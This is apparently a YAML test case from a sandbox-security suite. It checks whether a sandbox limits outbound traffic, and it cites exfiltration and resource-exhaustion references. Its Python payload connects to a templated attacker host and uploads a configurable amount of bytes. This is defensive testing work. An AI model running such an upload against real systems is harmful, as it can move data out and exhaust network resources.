id: resource/network-bytes
kind: hostile
purpose: Uploads more than the network budget.
severity: medium
references: [T1041, CWE-770]
success: { ceiling: network_bytes }
fix: Meter the sandbox's traffic at a proxy, or give it no network.
python: |
  in_arena()
  import socket

  attempt()
  with socket.create_connection(({{attacker-https.host}}, {{attacker-https.port}}), 2) as peer:
      peer.settimeout(30)
      peer.sendall(bytes({{amount}}))
      peer.shutdown(socket.SHUT_WR)
      while peer.recv(4096):
          pass
